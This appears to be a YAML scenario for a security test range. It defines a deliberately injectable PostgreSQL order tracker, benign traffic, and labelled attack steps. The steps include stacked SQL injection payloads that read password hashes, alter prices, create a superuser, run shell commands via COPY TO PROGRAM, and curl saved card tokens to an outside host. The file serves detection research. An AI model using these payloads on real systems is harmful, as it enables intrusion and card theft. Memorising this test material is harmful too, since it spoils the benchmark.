title: An order tracker that pastes a reference into SQL for a database on a second host
weakness: stacked SQL injection
cwe: 89
closed_by: The reference is a parameter, so the driver doubles its quotes and it stays one string.
split: test
needs:
  /usr/lib/python3/dist-packages/flask: python3-flask
  /usr/lib/python3/dist-packages/psycopg2: python3-psycopg2
  curl: curl
values:
  schema: "@{pick('homeware', 'webshop', 'trade')}"
  route: "@{pick('track', 'orders/find', 'where-is-my-order')}"
  field: "@{pick('ref', 'order', 'number')}"
  prefix: "@{pick('HW', 'SO', 'WB')}"
  staff_table: "@{pick('staff', 'office_users', 'clerks')}"
  cards_table: "@{pick('saved_cards', 'wallets', 'payment_tokens')}"
  manager: "@{person()}"
  manager_hash: "$2b$10$@{hex(22)}"
  card_token: "tok_@{hex(12)}"
  db_password: "@{hex(16)}"
  desk_session: "@{hex(12)}"
hosts:
  store:
    copies: {orders.py.j2: /srv/storefront/orders.py}
    services:
      http:
        server: gunicorn
        settings:
          root: /srv/storefront
          app: orders:app
          config: |
            def post_worker_init(worker):
                import orders
                orders.database()
  db:
    setup: install -d -o postgres /var/lib/stock
    services:
      sql:
        server: postgresql
        settings:
          database: "@{schema}"
          sql: |
            CREATE ROLE storefront LOGIN SUPERUSER PASSWORD '@{db_password}';
            CREATE TABLE orders AS SELECT '@{prefix}-' || n AS ref,
              (ARRAY['oak shelf', 'table lamp', 'drop-leaf table'])[1 + n % 3] AS item,
              (ARRAY['packed', 'shipped'])[1 + n % 2] AS state, 900 + n AS pence, '' AS note
              FROM generate_series(4100, 4399) n;
            CREATE TABLE products (name text, pence int);
            INSERT INTO products VALUES ('oak shelf', 4900), ('baker''s rack', 8900);
            CREATE TABLE reviews (stars int, body text);
            CREATE TABLE @{staff_table} (login text, hash text, role text);
            INSERT INTO @{staff_table} VALUES ('@{manager}', '@{manager_hash}', 'manager');
            CREATE TABLE @{cards_table} (holder text, token text);
            INSERT INTO @{cards_table} VALUES ('@{person()}', '@{card_token}');
  carrier:
    network: outside
    traced: false
    services:
      http: {server: partner}
  reseller:
    network: outside
    traced: false
    services:
      http: {server: partner}

ordinary:
  delivery_times:
    weight: 0.6
    run: curl -f '@{store.http.url}/delivery-times?zone=@{number(1, 90)}'
  track_order:
    weight: 2
    vary: {input: "@{prefix}-@{number(4100, 4460)}"}
    run: &track curl @{store.http.url}/@{route} --data-urlencode @{field}=@{input | quote}
  wrong_page:
    weight: 0.4
    run: curl @{store.http.url}/@{pick('sale/' ~ word(), 'returns.html', 'office/team')}
  search:
    look_alike: true
    weight: 1.5
    vary:
      text: >-
        @{pick("baker's rack", "children's sleep mask", "drop-leaf table; oak", "union flag cushion",
               "6' table (select range)", "cabinet lock -- brass")}
    run: curl -fG @{store.http.url}/catalogue --data-urlencode q=@{text | quote}
  instruct_courier:
    look_alike: true
    vary:
      text: >-
        @{pick("Leave at O'Neill's; no. " ~ number(2, 80), "Baby's asleep -- don't ring",
               "Drop it by the porch table; gate isn't locked")}
    run: >-
      curl -f @{store.http.url}/instructions -d @{field}=@{prefix}-@{number(4100, 4399)}
      --data-urlencode note=@{text | quote}
  review:
    look_alike: true
    vary:
      text: >-
        @{pick("Couldn't select a colour; staff sorted it", "It's a good copy of the 60's table -- solid",
               "Update: the insert for the drawer's arrived")}
    run: curl -f @{store.http.url}/reviews -d stars=@{number(2, 5)} --data-urlencode text=@{text | quote}
  office_report:
    look_alike: true
    vary: {page: "@{pick('team', 'team', 'average-basket?state=packed', 'average-basket?state=returned')}"}
    run: curl -b desk=@{desk_session} '@{store.http.url}/office/@{page}'
  send_manifest:
    look_alike: true
    run: curl -f -b desk=@{desk_session} @{store.http.url}/office/manifest -d parcels=@{number(1, 4)}
  stocktake:
    look_alike: true
    weight: 0.7
    run: curl -f -b desk=@{desk_session} @{store.http.url}/office/stocktake -d aisle=@{number(1, 30)}

attacks:
  seek_dumps:
    summary: Asks for database dumps and administration consoles.
    tactic: reconnaissance
    technique: T1595.003
    vary: {path: "@{pick('adminer.php?pgsql=', 'phppgadmin/login.php', '.pgpass', 'pg_dump.sql.gz', 'db/dump.sql')}"}
    run: curl '@{store.http.url}/@{path}'
    sign: "/@{path}"
  time_database:
    summary: Adds a statement that only waits.
    tactic: initial_access
    technique: T1190
    vary:
      wait: "pg_sleep(0.0@{number(10, 30)})"
      statement: "@{pick('SELECT ' ~ wait, 'DO $$BEGIN PERFORM ' ~ wait ~ '; END$$')}"
      input: &stacked "@{prefix}-@{number(4500, 9999)}'@{pick('; ', ';')}@{statement}@{pick('--', '; --', ' -- -')}"
    run: *track
    sign: "@{input}"
    # With the weakness closed the quote after the reference is doubled, so this does not show.
    operation: &run {relation: NET_RECV, shows: ["WHERE ref = '@{input[:20]}"]}
  hold_lock:
    summary: Locks the orders against every other customer for a moment.
    tactic: impact
    technique: T1499.004
    after: [time_database]
    vary:
      statement: "LOCK @{pick('TABLE ', '')}orders IN ACCESS EXCLUSIVE MODE; SELECT pg_sleep(0.0@{number(10, 20)})"
      input: *stacked
    run: *track
    sign: "@{input}"
    operation: *run
  start_program:
    summary: Has the database start a command whose output is thrown away.
    tactic: execution
    technique: T1059.004
    after: [time_database]
    vary:
      program: "@{pick('id', 'whoami', 'groups')}"
      statement: "COPY (SELECT 1 LIMIT 0) TO PROGRAM '@{program} >/dev/null'"
      input: *stacked
    run: *track
    sign: "@{input}"
    operation: {relation: PROCESS_EXEC, shows: ["bin/@{program}"]}
  read_hashes:
    summary: Selects the staff's password hashes in place of an order.
    tactic: credential_access
    technique: T1212
    after: [time_database]
    vary:
      statement: "SELECT @{pick('login, hash', 'hash, login', 'role, hash')} FROM @{staff_table} LIMIT 1"
      input: *stacked
    run: *track
    sign: "@{input}"
    operation: *run
    consequence: {relation: NET_SEND, shows: ["@{manager_hash}", HTTP/1.1 200]}
  post_cards:
    summary: Has the database post the saved cards to a host outside.
    tactic: exfiltration
    technique: T1048.003
    after: [start_program]
    vary:
      statement: "COPY @{cards_table} TO PROGRAM 'curl -so /dev/null -d @- @{reseller.http.url}/@{word()}'"
      input: *stacked
    run: *track
    sign: "@{input}"
    operation: *run
    consequence: {relation: NET_SEND, shows: ["@{card_token}"]}
  # A change counts from the database's answer, which confirms both statements. Before it, a reader
  # could not tell whether anything had changed.
  change_price:
    summary: Lowers what is owed on an order.
    tactic: impact
    technique: T1565.001
    after: [time_database]
    vary:
      statement: "UPDATE orders SET pence=@{number(0, 9)} WHERE ref='@{prefix}-@{number(4100, 4399)}'"
      input: *stacked
    run: *track
    sign: "@{input}"
    operation: &updated {relation: NET_SEND, shows: [SELECT 0, UPDATE 1]}
    consequence: *updated
  add_role:
    summary: Creates a database superuser.
    tactic: persistence
    technique: T1136.001
    after: [read_hashes]
    vary:
      statement: "CREATE USER @{word()}_@{hex(4)} SUPERUSER PASSWORD '@{hex(8)}'"
      input: *stacked
    run: *track
    sign: "@{input}"
    operation: &created {relation: NET_SEND, shows: [SELECT 0, CREATE ROLE]}
    consequence: *created
